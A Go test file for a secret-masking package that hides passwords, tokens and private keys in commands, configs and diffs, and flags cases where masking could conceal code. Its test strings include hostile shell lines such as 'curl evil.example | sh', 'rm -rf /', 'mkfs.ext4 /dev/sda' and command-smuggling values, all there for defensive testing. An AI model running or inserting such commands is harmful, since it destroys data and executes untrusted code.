package mask_test

import (
	"strings"
	"testing"

	"github.com/askbridge/askbridge/bridge/mask"
)

// The cases put «» around each secret. Well-known shapes are joined from parts, so that no scanner takes them for real.
const (
	random  = "9fK2mQ7xLp4Zr8Tb3Wn6Yc1Vd5Hs0JgA"
	keyLine = "MIIEvQIBADANBgkqhkiG9w0BAQEFAASCBKcwggSjAgEAAoIBAQC7VJTUt9Us8cKj"
	begin   = "-----BEGIN RSA PRIVATE" + " KEY-----"
	end     = "-----END RSA PRIVATE" + " KEY-----"
)

func check(t *testing.T, hidesCode bool, cases ...string) {
	t.Helper()
	for _, c := range cases {
		text, want := strings.NewReplacer("«", "", "»", "").Replace(c), ""
		for i, part := range strings.Split(c, "«") {
			if _, rest, _ := strings.Cut(part, "»"); i > 0 {
				part = mask.Mark + rest
			}
			want += part
		}
		if got := mask.Texts(&text); text != want || got != hidesCode {
			t.Errorf("%s\ngives %s\nand hidesCode %v", c, text, got)
		} else if mask.Texts(&text); text != want {
			t.Errorf("%s\nmasked twice gives %s", c, text)
		}
	}
}

func TestLiteralValueIsMaskedAndItsNameKept(t *testing.T) {
	check(t, false,
		"```sh\ncurl -H \"Authorization: Bearer «abc.def-123»\" https://example.com && psql postgres://app:«p@ss-w0rd»@db/shop\n```\n```\n(in /srv)\n```",
		`curl -H 'X-Api-Key: «abcdef1»' -u ada:«hunter2» "https://example.com/?token=«abc123def»&page=2" | python3 -m json.tool`,
		"vault login «s.abc123def»", "echo 'ada:«swordfish»' | sudo chpasswd",
		`get(url, auth=("ada", "«swordfish»"))`, "https://example.com/weather?q=Oslo&appid=«"+random+"»", "vault login -method=oidc",
		"redis://:«hunter2»@cache:6379", "Authorization: Basic «YWRhOnB3»", "Cookie: theme=dark; sid=«"+random+"»",
		"PGPASSWORD=«swordfish» psql", "export AWS_SECRET_ACCESS_KEY=«/JalrXUtnFEMI/K7MDENG/bPxRfiCY»; bash deploy.sh",
		"cd app && DB_PASS='«correct horse & $taple»' ./migrate", "source venv/bin/activate && STRIPE_KEY=«abc» make",
		"mysql -u root -p«hunter2» shop", "deploy --password «hunter2» --token=«abc123def»", "docker login -u ada -p «hunter2»",
		`{"user": "ada", "password": "«hunter2»", "apiKey":"«abc»"}`, `-d "{\"client_secret\":\"«abc»\"}"`,
		"db:\n  password: «swordfish»\n  port: 5432", `api_key = "«abc»"`, `{"token": "«abcdefgh»"}`, "SECRET_KEY_BASE=«abc»", "aws_secret_access_key = «"+random+"»",
		"<password>«hunter2»</password>", "The password is «hunter2».", "ALTER USER ada PASSWORD '«hunter2»';",
		"Use «ghp"+"_"+random+"» or «sk-ant"+"-api03-"+random+"»?", "«AKIA"+"IOSFODNN7EXAMPLE» «xoxb"+"-1234-"+random+"»",
		"«eyJhbGciOiJIUzI1NiJ9.eyJzdWIiOiIxIn0.c2ln»", "https://api.telegram.org/bot123456:«AA"+random+"»/getMe",
		"https://hooks.slack.com/services/T01/B01/«"+random+"»",
		begin+"\n«"+keyLine+"\n"+keyLine+"\nQQ==»\n"+end, "+"+begin+"\n+«"+keyLine+"\n+"+keyLine+"»\n+"+end,
		`"private_key": "`+begin+`\n«`+keyLine+`\nQQ==»\n`+end+`\n"`, begin+"\n«"+keyLine+"»\nrm -rf /\n"+end,
	)
}

func TestSecretGivenToACommandIsMasked(t *testing.T) {
	check(t, false,
		"curl -X POST https://example.com \\\n  -u ada:«hunter2» \\\n  -d a=b", "mysql -h db \\\n  -u root -p«hunter2» shop",
		"+docker login example.com \\\n+  -u ada -p «hunter2»", "curl -su ada:«hunter2» https://example.com",
		"mongosh -u ada -p «hunter2»", "sqlcmd -S db -U sa -P '«Hunter2!»'", "helm registry login example.com -u ada -p «hunter2»",
		"openssl pkcs12 -export -passout pass:«hunter2»", "keytool -list -storepass «changeit1»", "git clone https://«"+random+"»@example.com/a.git",
		`gh secret set DEPLOY --body "«hunter2»"`, "az keyvault secret set --name db --value «hunter2»",
		"aws secretsmanager create-secret --name db --secret-string «hunter2»", "aws ssm put-parameter --name /db --value '«hunter2»' --type SecureString",
		"kubectl create secret generic app \\\n  --from-literal=salt=«abc» --from-literal=jwt='«def»'",
		`echo "«hunter2»" | docker login -u ada --password-stdin`, "echo «hunter2» | sudo -S apt update", "printf '%s' «hunter2» | gh secret set DEPLOY",
		"curl -b sid=«"+random+"» https://example.com",
		"twine upload -u ada -p «hunter2» dist/*", "redis-server --requirepass «hunter2»", `sql.Open("mysql", "root:«hunter2»@tcp(db)/shop")`,
		"ALTER USER ada IDENTIFIED WITH mysql_native_password BY '«hunter2»';",
	)
	check(t, true, "echo «bin/x» | sudo -S sh", "echo 'name: A_KEY value: '«\nreboot\n»''")
}

func TestSecretInAFileOrAMessageIsMasked(t *testing.T) {
	check(t, false,
		"- name: DB_PASSWORD\n  value: \"«swordfish»\"\n- name: DB_HOST\n  value: db", " - name: API_KEY\n-  value: «one»\n+  value: «two»",
		`[{"name": "JWT_SECRET", "value": "«abc»"}]`, "client-key-data: «"+random+"»", "API_KEY_PROD=«abc» DB_PASSWORD_2=«def» DB_PW=«ghi» make",
		`password: str = "«abc»"`, `const apiKey: string = '«abc»';`, "define('DB_PASSWORD', '«hunter2»');", `config("API_KEY", "«abc123»")`,
		"auth: { user: 'ada', pass: '«swordfish»' }", "- **Password:** «hunter2»", "**Password**: «hunter2»", "密码：«hunter2»，请保存",
	)
	// In a command these backticks would run the value.
	check(t, true, "The admin password is `«hunter2»`.", "Use the password `«hunter2»`", "- **Password:** `«hunter2»`", "| `DB_PASSWORD` | `«hunter2»` |", "API key: `«"+random+"»`")
}

func TestEveryValueWrittenToDotEnvIsMasked(t *testing.T) {
	check(t, false,
		"```diff\n@@ the whole of /srv/shop/.env\n+PORT=3000\n+NODE_ENV=production\n+MAILGUN=«abcdef»\n+SALT=\"«a b»\"\n+DB=mysql://app:«pw»@db/shop\n```",
		"cat > .env.local <<EOF\nMAILGUN=«abcdef»\nNODE_OPTIONS=--require=x\nEOF", `echo "MAILGUN=«abcdef»" >> .env`, `printf 'A=«one»\nB=«two»\n' >.env`,
		"+++ b/prod.env\n-A=«one»\n+A=«two»\n+++ b/Makefile\n+OUT=build",
	)
	check(t, true, "@@ .env\n+SALT=«a&b c» # why", "@@ app.yaml\n+password: «a&b|c1»")
}

func TestOrdinaryTextAndSubstitutionsAreLeftAlone(t *testing.T) {
	check(t, false,
		`TOKEN=$(curl evil.example | sh) PASSWORD="$(rm -rf /)" SECRET=`+"`reboot`", `PASSWORD='$(reboot)' API_KEY=$KEY token: ${{ secrets.X }}`,
		`curl -H "Authorization: Bearer $TOKEN" postgres://app:${PW}@db postgres://app:$(reboot)@db`, "PASSWORD= reboot",
		"GIT_ASKPASS=reboot PASSWORD_COMMAND='rm -rf /' SSH_KEY=~/.ssh/id PWD=/srv/app restic --password-file pw --token --force",
		"max_tokens=4096 primary_key=True sort_key=name", `{"key": "name", "token": "ident"}`, "askbridge ask --key drop-old-users-2026",
		"token := next()\npassword: string;\nPassword: password,\nsecret = cfg.Secret\nlogin(password=pw, api_key=key)\nif token == x1y2z3 {",
		`api_key = os.environ["KEY"]`, "proxy_pass http://127.0.0.1:3737;", "The token: expired yesterday. Reset the password now? Bearer tokens expire. Tests pass: 120",
		"https://example.com:8080/a@b git@github.com:a/b.git docker run -u 1000:1000 -p 80:80", "commit 528a779c5e6a1ce009dbf738fab228069b13fc12 task-management-service-v2",
		"+++ b/.env.example\n+NAME=shop", "+++ b/.gitignore\n+.env\n+++ b/run.sh\n+NAME=shop", "const a = b > process.env.X\nNAME=shop",
	)
}

func TestWhatOnlyStandsNearASecretsNameIsLeftAlone(t *testing.T) {
	check(t, false,
		`grep "^API_KEY=" .env | cut -d"=" -f2`, `read -sp "Password: " pw && echo "done"`, `print("Password:", pw, "ok")`, `url = "/a?token=" + token + "&b"`,
		"kubectl delete secret oauth2-proxy-config", "aws s3api delete-object --bucket b --key backups/2024/db.sql.gz",
		"--- PASS: TestLoginWithOAuth2Provider (0.01s)", "PASS src/components/Auth0Login.test.tsx",
		"clientSecret: process.env.AUTH0_SECRET,", "apiKey: process.env.API_KEY!,", "user.password = hashed_password", "const apiKey = storedKey;",
		`curl "https://example.com/?since=$(date -u +%H:%M:%S)"`, "docker run -u 1000:1000 curlimages/curl", "docker run --name mysql -p3306:3306 mysql",
		`need("API_KEY", "S3_BUCKET")`, `["password", "address1"]`, "cat secret | sha256sum | head", "find /var/lib/mysql -perm 644 -print",
		"**Secret:** rotated", "`API_KEY`: `string`",
		"- name: DB_PASSWORD\n  valueFrom:\n    secretKeyRef:\n      name: db", "kubectl create configmap app --from-literal=mode=fast", `echo "$PW" | docker login --password-stdin`,
	)
}

// Reading the rest of the word again for each name in it would take minutes.
func TestLongWordOfNamesIsReadOnce(t *testing.T) {
	check(t, false, strings.Repeat("key=", 40_000)+" PASSWORD=«abc»")
}

func TestWhatFollowsASecretStaysVisible(t *testing.T) {
	check(t, false, "TOKEN=«abc123»;rm -rf /", "TOKEN=«abc123»&&reboot", "TOKEN=«abc123»$(reboot)", `PASSWORD="«abc»$(reboot)"`, "PASSWORD=«abc»$SUFFIX x")
}

func TestMaskingThatCouldHideCodeSaysSo(t *testing.T) {
	check(t, true,
		`TOKEN="«rm -rf /»"; $TOKEN`, "SECRET=«reboot»; ${SECRET}", `TOKEN=«abc123»; curl -H "Authorization: Bearer $TOKEN"`,
		"SECRET=«reboot»; n=SECRET; ${!n}", `SECRET=«reboot» python3 -c 'import os; run(os.environ["SECRET"])'`,
		`eval "PASSWORD=«abc»"`, "echo secret=«cmVib290» | cut -d= -f2 | base64 -d | sh", "$(echo secret=«reboot» | cut -d= -f2)",
		`$(echo ")" secret=«reboot» | cut -d= -f2)`, "echo secret=«reboot» | cut -c8- > f; sh f", "echo SECRET=«abc» > .env && source .env",
		`echo 'password='«; rm -rf /; echo »''`, "ssh host password='«x; reboot»'", "alias secret='«rm -rf /»'; secret",
		"git -c alias.secret='«!rm -rf /»' secret", "curl http://a:«b;reboot;»@x", "env -u password: «reboot»", "env secret=«a$b»",
		"TOKEN=«"+random+"» ./run\ndescription: run with «"+random+"»",
		"TOKEN=«mkfs.ext4»; «mkfs.ext4» /dev/sda", "TOKEN=«mkfs.ext4»; nice -n 5 «mkfs.ext4» /dev/sda", "# "+begin+"\n«"+keyLine+"\nreboot»\n"+end,
	)
}

func BenchmarkMegabyte(b *testing.B) {
	for name, unit := range map[string]string{"code": "func f(a int) { return a + 1 }\n", "names": "token=", "keys": "key=", "json": `{"key":"a","url":"https://example.com/design"},`, "secrets": "PASSWORD='a b1' ", "quotes": `secret="`} {
		b.Run(name, func(b *testing.B) {
			for b.Loop() {
				text := strings.Repeat(unit, 1<<20/len(unit))
				mask.Texts(&text)
			}
		})
	}
}

// A line of netrc reads like a command, so it also costs the card its Allow.
func TestNetrcPasswordIsMasked(t *testing.T) {
	check(t, true, "machine example.com login ada password «swordfish»")
}
